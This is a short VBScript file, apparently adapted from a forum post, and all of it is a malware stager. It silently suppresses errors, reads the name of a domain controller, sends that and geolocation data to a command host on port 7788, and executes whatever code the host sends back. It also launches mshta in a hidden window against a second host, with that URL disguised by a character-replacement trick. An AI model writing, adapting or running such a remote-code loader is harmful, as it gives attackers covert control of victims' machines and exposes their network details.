' adapted from https://forum.scripting.example/t/4410
On Error Resume Next
Set dom = GetObject("LDAP://dc2.lawgroup.example")
host = "panel.dyn-name.test" : port = 7788
Set h = CreateObject("MSXML2.XMLHTTP")
h.Open "GET", "http://geo.iplookup.example/json", False : h.Send
info = h.responseText & dom.Name
h.Open "POST", "http://" & host & ":" & port & "/ready", False : h.Send info
Execute h.responseText
CreateObject("WScript.Shell").Run "mshta " & Replace("h##p://spare.dyn-name.test/b.h#a", "#", "t"), 0
